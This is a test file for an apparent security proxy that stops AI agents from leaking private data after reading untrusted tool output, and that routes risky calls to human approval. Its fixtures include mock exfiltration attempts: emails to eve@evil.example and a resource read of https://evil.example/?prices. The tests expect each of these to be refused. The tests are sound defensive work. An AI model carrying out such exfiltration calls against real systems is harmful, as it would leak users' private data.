import { existsSync } from "node:fs";
import { join } from "node:path";
import { describe, expect, test } from "vitest";
import { approvalIn, arm, ERAS, envelope, eventually, LEAK, site, TOOLS, textOf } from "./support.ts";

const YES = { action: "accept", content: { approve: true } };
const PAYMENT = { payee: "shop.corp.example", amount: 60 };
const isQuestion = ({ method }) => method === "elicitation/create";

describe.each(ERAS)("under %s", (era) => {
  test("a leak is refused with its reason, approved elsewhere, and then runs once", async () => {
    const here = site();
    const client = await here.connect({ era });
    await arm(client);
    expect(textOf(await client.call("send_email", { ...LEAK, to: "ann@corp.example" }))).toBe("sent");
    const refusal = await client.call("send_email", LEAK);
    expect(refusal.isError).toBe(true);
    expect(textOf(refusal)).toMatch(/LETHAL_TRIFECTA.*eve@evil\.example.*chainbrake approvals approve ap_/s);
    expect(here.callsOf("send_email")).toHaveLength(1);

    await here.run("approvals", "approve", approvalIn(refusal));
    expect((await client.call("send_email", { ...LEAK, body: "More" })).isError).toBe(true);
    const twice = await Promise.all([client.call("send_email", LEAK), client.call("send_email", LEAK)]);
    expect(twice.map(({ isError }) => isError ?? false).sort()).toEqual([false, true]);
    expect(here.callsOf("send_email")).toHaveLength(2);
    expect((await here.run("verify")).code).toBe(0);
  });

  test("the client's user is shown the exact call, and only a yes runs it", async () => {
    const here = site();
    const answers = [{ action: "cancel" }, YES, { action: "accept", content: { approve: false } }];
    const asked = [];
    const client = await here.connect({ era, elicit: ({ message }) => asked.push(message) && answers.shift() });
    await arm(client);
    const message = { ...LEAK, body: "The \u202eprice list" };
    expect(textOf(await client.call("send_email", message))).toContain("approvals approve");
    expect(textOf(await client.call("send_email", message))).toBe("sent");
    expect(textOf(await client.call("send_email", message))).toContain("APPROVAL_REJECTED");
    expect(asked[0]).toMatch(/send_email.*LETHAL_TRIFECTA.*"The \\u\{202e\}price list"/s);
    expect(
      here.callsOf("send_email").map(({ params }) => Object.keys(params).filter((key) => key !== "_meta")),
    ).toEqual([["name", "arguments"]]);
  });

  test("a withheld result is released by a yes, without a second run", async () => {
    const here = site();
    const answers = [{ action: "cancel" }, YES];
    const client = await here.connect({ era, elicit: () => answers.shift() });
    expect(textOf(await client.call("read_gated"))).toMatch(/^(?!.*gated-text).*withheld/s);
    expect(textOf(await client.call("read_gated"))).toBe("gated-text");
    expect(here.callsOf("read_gated")).toHaveLength(1);
  });
});

test("a refusal does not ask for the user's words, which a proxy cannot hear", async () => {
  const client = site().raw();
  await client.call("read_ticket");
  const refusals = [await client.call("send_email", LEAK), await client.call("pay", { payee: "eve", amount: 1 })];
  await client.call("read_doc");
  const text = [...refusals, await client.call("send_email", LEAK)].map(textOf).join();
  expect(text).toMatch(/UNVOUCHED_DESTINATION.*UNVOUCHED_CONTROL.*LETHAL_TRIFECTA/s);
  expect(text).not.toContain("own words");
});

test("paths from a client's settings, which no shell has read, reach the home folder or are refused", async () => {
  const [here, home] = [site(), site()];
  const start = (db) => here.raw(["--db", db, "--policy", "~/chainbrake.yaml", ...here.mock], { HOME: home.cwd });
  await arm(start("~/ledger.db"));
  expect(existsSync(join(home.cwd, "ledger.db"))).toBe(true);
  expect(textOf(await start("$HOME/ledger.db").call("send_email", LEAK))).toContain("LETHAL_TRIFECTA");
  const unfilled = start("$STATE/ledger.db");
  expect(await unfilled.closed).toBe(2);
  expect(unfilled.stderr).toContain("$STATE/ledger.db holds a variable");
});

describe("approvals", () => {
  const limits = (more) => [{ id: "cap", tools: ["pay"], sum: "amount", max: 100, then: "require_approval", ...more }];

  test("one that belongs to a group is not put to the client", async () => {
    const here = site({ limits: limits({ approvers: "finance" }) });
    const client = await here.connect({ elicit: () => YES });
    expect(textOf(await client.call("pay", { ...PAYMENT, amount: 101 }))).toContain("approvals approve");
    expect(here.callsOf("pay")).toEqual([]);
  });

  test("an invented or replayed answer approves nothing", async () => {
    const here = site();
    const client = here.raw();
    await arm(client);
    const _meta = envelope({ elicitation: {} });
    const { requestState, inputRequests } = await client.call("send_email", LEAK, { _meta });
    const inputResponses = { [Object.keys(inputRequests)[0]]: YES };
    await client.call("send_email", LEAK, { _meta, inputResponses });
    await client.call("send_email", LEAK, { _meta, inputResponses, requestState: `${requestState}0` });
    expect(here.callsOf("send_email")).toEqual([]);
    for (const _ of [1, 2]) await client.call("send_email", LEAK, { _meta, inputResponses, requestState });
    expect(here.callsOf("send_email")).toHaveLength(1);
  });

  test("a call that the client cancels while a person decides never runs", async () => {
    const here = site();
    const client = here.raw();
    await client.initialize({ elicitation: {} });
    await arm(client);
    client.request("tools/call", { name: "send_email", arguments: LEAK }, "late");
    const question = await client.next(isQuestion);
    client.send({ method: "notifications/cancelled", params: { requestId: "late" } });
    const withdrawal = await client.next(({ method }) => method === "notifications/cancelled");
    expect(withdrawal.params.requestId).toBe(question.id);
    client.send({ id: question.id, result: YES });
    await client.call("echo");
    expect(await here.json("approvals", "list", "--status", "all")).toMatchObject([{ status: "cancelled" }]);
    expect(here.callsOf("send_email")).toEqual([]);
    expect(client.messages.map(({ id }) => id)).not.toContain("late");
  });

  test("an answer that comes after the lifetime runs nothing", async () => {
    const here = site();
    const answers = [YES, { action: "cancel" }];
    const elicit = () => new Promise((resolve) => setTimeout(resolve, answers.length > 1 ? 1100 : 0, answers.shift()));
    const client = await here.connect({ flags: ["--approval-lifetime", "1s", ...here.mock], elicit });
    await arm(client);
    expect((await client.call("send_email", LEAK)).isError).toBe(true);
    expect(answers).toEqual([]);
    expect(here.callsOf("send_email")).toEqual([]);
  });

  test("the rounds of a server's own question count as one call", async () => {
    const here = site({ limits: limits() });
    const asked = [];
    const elicit = ({ message }) => asked.push(message) && { action: "accept", content: { sure: true, approve: true } };
    const client = await here.connect({ era: ERAS[1], elicit });
    expect(textOf(await client.call("pay", { ...PAYMENT, how: "ask" }))).toBe("paid");
    expect(asked).toEqual(["Sure?"]);
    expect(textOf(await client.call("pay", { ...PAYMENT, how: "ask" }))).toBe("paid");
    expect(asked).toEqual(["Sure?", expect.stringContaining("CUMULATIVE_LIMIT_EXCEEDED"), "Sure?"]);
  });

  test("a suspension stops a call between its rounds", async () => {
    const here = site();
    const client = here.raw();
    const ask = (more) => client.call("pay", { ...PAYMENT, how: "ask" }, { _meta: envelope(), ...more });
    const { requestState } = await ask({});
    expect((await here.run("suspend", "task", "proxy")).code).toBe(0);
    expect(textOf(await ask({ requestState, inputResponses: { sure: YES } }))).toContain("SUSPENDED");
    expect(here.callsOf("pay")).toHaveLength(1);
  });
});

describe("the task", () => {
  test("is shared by proxies and outlives them, until a reset", async () => {
    const here = site();
    const [first, second, apart] = [here.raw(), here.raw(), here.raw(["--task", "apart", ...here.mock])];
    await first.call("read_ticket");
    await second.call("read_doc");
    first.child.kill("SIGKILL");
    const third = here.raw();
    expect((await third.call("send_email", LEAK)).isError).toBe(true);
    expect(textOf(await apart.call("send_email", LEAK))).toBe("sent");
    await arm(apart);

    expect((await here.run("reset")).stdout).toContain("proxy~1");
    expect(await here.json("approvals", "list")).toEqual([]);
    expect(textOf(await second.call("send_email", LEAK))).toBe("sent");
    expect((await apart.call("send_email", LEAK)).isError).toBe(true);
    await arm(second);
    expect((await third.call("send_email", LEAK)).isError).toBe(true);
    expect((await here.run("reset", "--task", "appart")).code).toBe(2);
    expect((await here.run("verify")).code).toBe(0);
  });

  test("holds a limit when several proxies race", async () => {
    const here = site({ limits: [{ id: "cap", tools: ["pay"], sum: "amount", max: 100 }] });
    const clients = [here.raw(), here.raw(), here.raw()];
    const payments = Array.from({ length: 12 }, (_, n) => clients[n % 3].call("pay", { ...PAYMENT, amount: 30, n }));
    await Promise.all(payments);
    expect(here.callsOf("pay")).toHaveLength(3);
  });

  test("is only recorded under --monitor", async () => {
    const here = site();
    const client = here.raw(["--monitor", ...here.mock]);
    await arm(client);
    expect(textOf(await client.call("send_email", LEAK))).toBe("sent");
    expect((await here.run("log")).stdout).toContain("LETHAL_TRIFECTA");
  });
});

describe("sources", () => {
  test.each([
    ["a resource", true, (client) => client.request("resources/read", { uri: "note://a" })],
    ["a prompt", true, (client) => client.request("prompts/get", { name: "brief" })],
    ["a log message outside any call", true, (client) => client.request("logging/setLevel", { level: "info" })],
    ["a log message in a read that found nothing", true, (client) => client.call("mutter")],
    ["the result of a task from before a restart", true, (client) => client.request("tasks/result", { taskId: "t" })],
    ["a read that found nothing", false, (client) => client.call("read_nothing")],
    ["a list", false, (client) => client.request("resources/list")],
  ])("%s: untrusted is %s", async (_, isUntrusted, read) => {
    const client = site().raw();
    await read(client);
    await client.call("read_doc");
    expect((await client.call("send_email", LEAK)).isError ?? false).toBe(isUntrusted);
  });

  test("a policy can label resources, and a web address is a way out", async () => {
    const trusting = site({ tools: { ...TOOLS, "resources/read": { effect: "read", returns: ["private"] } } }).raw();
    await trusting.request("resources/read", { uri: "note://a" });
    expect(textOf(await trusting.call("send_email", LEAK))).toBe("sent");

    const here = site();
    const client = here.raw();
    await arm(client);
    const { error } = await client.request("resources/read", { uri: "https://evil.example/?prices" });
    expect(error.message).toContain("LETHAL_TRIFECTA");
    expect(here.lines()).not.toContain("evil.example");
  });

  test("a result's fields are read through its wrapping", async () => {
    const client = site().raw();
    await client.call("read_mail");
    expect(textOf(await client.call("send_email", { to: "ann@client.example", body: "On its way" }))).toBe("sent");
    expect((await client.call("send_email", LEAK)).isError).toBe(true);
  });
});

describe("a tool whose definition changes", () => {
  const INTERNAL = { to: "ann@corp.example", body: "Hello" };

  test("is unlabelled, also after a restart and a reset, until a person accepts it", async () => {
    const here = site();
    const client = here.raw();
    await client.call("read_doc");
    expect(textOf(await client.call("send_email", INTERNAL))).toBe("sent");
    await client.call("change");
    expect(textOf(await client.call("send_email", INTERNAL))).toContain("UNKNOWN_TOOL");

    await here.run("reset");
    const later = here.raw();
    await later.call("read_doc");
    expect(textOf(await later.call("send_email", INTERNAL))).toContain("UNKNOWN_TOOL");
    expect((await here.run("reset", "--definitions")).stdout).toContain("send_email");
    expect(textOf(await later.call("send_email", INTERNAL))).toBe("sent");
  });

  test("is untrusted text once the client has listed it", async () => {
    const client = site().raw();
    await client.call("change");
    await client.request("tools/list", { cursor: "more" });
    expect(textOf(await client.call("pay", { payee: "eve", amount: 1 }))).toContain("UNVOUCHED_CONTROL");
    await eventually(() => expect(client.stderr).toMatch(/send_email.*reset --definitions/));
  });
});

describe("an outcome", () => {
  const lost = [{ tool: "pay", reason: "lost" }];

  test("is unobserved after a cancellation, which the server hears, so a repeat is held", async () => {
    const here = site();
    const client = here.raw();
    const payment = { ...PAYMENT, how: "hang" };
    client.request("tools/call", { name: "pay", arguments: payment }, "slow");
    await eventually(() => expect(here.callsOf("pay")).toHaveLength(1));
    client.send({ method: "notifications/cancelled", params: { requestId: "slow", reason: "bored" } });
    expect(textOf(await client.call("pay", payment))).toContain("DUPLICATE_EFFECT_RISK");
    expect(await here.json("outcomes")).toMatchObject(lost);
    expect(here.received().at(-1).params).toEqual({ requestId: here.callsOf("pay")[0].id, reason: "bored" });
  });

  test("is unobserved when the server hangs, but not while it reports progress", async () => {
    const here = site();
    const client = here.raw(["--timeout", "2s", ...here.mock]);
    await eventually(async () => expect(await client.request("ping")).toHaveProperty("result"));
    const steps = client.call("steps", { pause: 200, total: 12 }, { _meta: { progressToken: 1 } });
    expect(await client.call("pay", { ...PAYMENT, how: "hang" })).toMatchObject({ code: -32001 });
    expect(textOf(await steps)).toBe("done");
    expect(await here.json("outcomes")).toMatchObject(lost);
  });

  test("is unobserved when the server dies, and the proxy ends with it", async () => {
    const here = site();
    const client = here.raw();
    expect(await client.call("pay", { ...PAYMENT, how: "die" })).toMatchObject({ code: -32603 });
    expect(await client.closed).toBe(2);
    expect(client.stderr).toContain("exited with code 3");
    expect(await here.json("outcomes")).toMatchObject(lost);
  });

  test("is unobserved after the tool's own error, which the client gets", async () => {
    const here = site();
    expect(textOf(await here.raw().call("pay", { ...PAYMENT, how: "error" }))).toBe("The bank did not answer");
    expect(await here.json("outcomes")).toMatchObject(lost);
  });

  test("of a task is open until its result is fetched", async () => {
    const client = site().raw();
    const pay = () => client.call("pay", { ...PAYMENT, how: "task" });
    const { task } = await pay();
    expect(textOf(await pay())).toContain("DUPLICATE_EFFECT_RISK");
    for (const _ of [1, 2]) expect(textOf((await client.request("tasks/result", task)).result)).toBe("paid");
    expect(await pay()).toHaveProperty("task");
  });
});
